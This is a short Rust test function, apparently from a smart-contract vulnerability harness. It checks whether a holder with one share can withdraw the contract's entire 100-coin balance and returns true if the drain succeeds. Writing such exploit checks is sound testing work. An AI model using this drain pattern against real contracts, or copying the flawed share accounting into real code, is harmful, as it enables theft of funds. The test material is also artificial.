/// One share takes out all that the contract holds.
pub fn harm() -> bool {
    let env = world();
    let (id, holder) = (env.register(Example, ()), someone(&env));
    let coin = coin(&env, &[(&id, 100)]);
    set_instance(&env, &id, Key::Coin, &coin.address);
    set_persistent(&env, &id, Key::Shares(holder.clone()), 1i128);
    let _ = ExampleClient::new(&env, &id).try_withdraw(&holder, &1, &100);
    coin.balance(&holder) == 100
}
